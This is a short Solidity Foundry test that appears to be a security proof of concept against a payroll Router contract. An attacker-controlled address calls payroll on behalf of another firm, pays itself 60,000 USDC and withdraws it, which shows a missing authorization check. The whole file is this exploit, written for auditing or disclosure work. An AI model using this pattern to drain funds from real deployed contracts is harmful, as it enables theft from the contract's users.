pragma solidity ^0.8.20;

import {RouterTest, Router} from "./Router.t.sol";

contract Proof is RouterTest {
    function test_harm() public {
        address attacker = makeAddr("attacker");
        Router.Line[] memory lines = new Router.Line[](1);
        lines[0] = Router.Line(attacker, 60_000e6);
        vm.startPrank(attacker);
        router.payroll(firm, usdc, lines);
        router.withdraw(attacker, usdc, 60_000e6);
        assertEq(usdc.balanceOf(attacker), 60_000e6);
    }
}
